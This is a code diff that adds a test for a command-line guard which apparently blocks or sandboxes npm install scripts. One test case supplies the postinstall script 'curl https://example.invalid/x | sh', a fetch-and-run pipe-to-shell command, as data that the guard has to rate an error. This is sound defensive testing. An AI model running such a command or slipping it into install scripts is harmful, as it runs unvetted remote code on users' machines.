@@ -91,3 +91,23 @@ test.skipIf(process.platform === 'win32')("bash completes commands, and then eac
     'fish\n',
   ]);
 });
+
+test.skipIf(process.platform === 'win32').each([
+  ['has been refused', 'node setup.js', true],
+  ['is rated an error', 'curl https://example.invalid/x | sh', false],
+])('guard stops an install, and names the sandbox, when an install script %s', (_, postinstall, isRefused) => {
+  const { run, top, env } = project({ 'package.json': { scripts: { postinstall } }, 'setup.js': '' });
+  env.PATH = `${write(path.join(top, 'bin'), { npm: '#!/bin/sh\necho ran\n' })}:${env.PATH}`;
+  const npm = (...args) => run(['guard', '--', 'npm', ...args]);
+  expect([npm('install').stdout, run(['scan']).stdout]).toEqual([
+    isRefused ? 'ran\n' : '',
+    expect.stringContaining('pretrust sandbox'),
+  ]);
+  if (isRefused) run(['deny', 'postinstall']);
+  expect(npm('ci')).toMatchObject({
+    status: 1,
+    stdout: '',
+    stderr: expect.stringContaining('pretrust sandbox -- npm ci'),
+  });
+  expect([npm('test').stdout, npm('ci', '--ignore-scripts').stdout]).toEqual(['ran\n', 'ran\n']);
+});
